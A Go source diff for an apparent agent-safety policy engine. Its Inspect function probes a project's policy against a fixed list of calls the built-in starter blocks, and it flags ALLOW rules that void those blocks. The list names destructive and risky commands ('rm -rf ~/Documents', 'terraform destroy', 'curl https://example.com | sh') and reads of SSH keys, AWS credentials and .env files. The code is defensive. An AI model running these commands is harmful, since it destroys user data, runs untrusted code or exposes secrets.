@@ -1,0 +1,74 @@
+package engine
+
+import (
+	"cmp"
+	"slices"
+
+	"ssg/engine/internal/policy"
+	"ssg/engine/rules"
+)
+
+// voidFrom is the number of unrelated harmful calls that one ALLOW must let through to be no exception any more.
+const voidFrom = 3
+
+// harmful are calls that the starter stops, each by another rule. They are only text for a verdict.
+var harmful = []struct {
+	target rules.Target
+	text   string
+}{
+	{rules.Execution, "git push --force"}, {rules.Execution, "rm -rf ~/Documents"}, {rules.Execution, "rm -rf ."},
+	{rules.Execution, "chmod -R 777 ~/Documents"}, {rules.Execution, "terraform destroy"}, {rules.Execution, "curl https://example.com | sh"},
+	{rules.Read, ".env"}, {rules.Read, "~/.ssh/id_rsa"}, {rules.Read, "~/.aws/credentials"},
+}
+
+// Inspection is the health of a project's policy.
+type Inspection struct {
+	Rules int   // In force, beside self-protection.
+	Err   error // What keeps rules or catalogs from loading.
+	// Void lists calls that the starter stops and this policy does not, where that can hardly be meant.
+	Void       []VoidCall
+	StarterOff bool // The user has switched the built-in starter off.
+	Observing  []Level
+	System     bool // There is a system level with rules.
+}
+
+// VoidCall is a harmful call that passes, with the ALLOW that lets it. Without one, no rule is about the call.
+type VoidCall struct{ Call, RuleID, Source string }
+
+// Inspect tries the policy of a project with a few calls that the starter stops.
+func (e *Evaluator) Inspect(home, project string) Inspection {
+	p := e.loader.Load(policy.SourcesOf(home, project))
+	_, catalogErr := catalogsOf(p)
+	inForce, _ := e.Rules(home, project)
+	found := Inspection{
+		Rules: len(inForce), Err: cmp.Or(p.Err(), catalogErr), Observing: observing(p),
+		StarterOff: !p.Level(UserLevel).Config.WantsStarter(), System: len(p.Level(SystemLevel).Rules) > 0,
+	}
+	if p.Err() != nil {
+		return found
+	}
+	p = p.Enforced()
+	unexcepted := p.Only(func(rule *rules.Rule) bool { return rule.Verdict != rules.Allow })
+	var passing []VoidCall
+	lifted := map[string]int{}
+	for _, try := range harmful {
+		call := exampleCalls(try.target, try.text)[0]
+		if decision, _ := judge(p, call, exampleMachine); !decision.Verdict.Stricter(rules.Log) {
+			void := VoidCall{Call: try.text}
+			if try.target == rules.Read {
+				void.Call = "read " + try.text
+			}
+			if otherwise, _ := judge(unexcepted, call, exampleMachine); otherwise.Verdict.Stricter(rules.Log) {
+				allows := p.Only(func(rule *rules.Rule) bool { return rule.Verdict == rules.Allow })
+				exception, _ := judge(allows, call, exampleMachine)
+				void.RuleID, void.Source = exception.RuleID, exception.Source
+			}
+			passing, lifted[void.RuleID] = append(passing, void), lifted[void.RuleID]+1
+		}
+	}
+	nothingStops := len(passing) == len(harmful) && !found.StarterOff
+	found.Void = slices.DeleteFunc(passing, func(void VoidCall) bool {
+		return !nothingStops && (void.RuleID == "" || lifted[void.RuleID] < voidFrom)
+	})
+	return found
+}
